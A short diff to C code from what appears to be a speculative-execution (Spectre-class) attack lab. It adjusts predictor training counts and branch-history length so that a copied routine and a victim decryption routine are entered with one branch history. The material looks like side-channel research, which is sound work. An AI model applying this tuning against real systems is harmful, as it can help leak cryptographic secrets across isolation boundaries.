@@ -7,7 +7,7 @@
 #include "leaklab_victim_layout.h"
 
 enum { PHT, BTB, RSB, STL };
-enum { PAGE = 4096, TRAININGS = 6, HISTORY = 350, STORE_WAIT = 20000 };
+enum { PAGE = 4096, TRAININGS = 4, HISTORY = 700, STORE_WAIT = 20000 };
 #define ALIAS ((uintptr_t)1 << 36)
 
 #ifndef VARIANT
@@ -40,9 +40,11 @@ static decryption copy_code(void) {
   return (decryption)copy;
 }
 
-/* The copy and the victim are both entered with one history of branches. */
+/* The copy and the victim are both entered with one history of branches, longer than any that a
+ * predictor keeps. */
 __attribute__((noinline)) static void enter(decryption code, struct ct_parameters *parameters) {
-  for (volatile int i = 0; i < HISTORY; i++) continue;
+#pragma GCC unroll 1
+  for (int i = 0; i < HISTORY; i++) __asm__ volatile("");
   leaklab_fence();
   code(parameters);
   leaklab_fence();
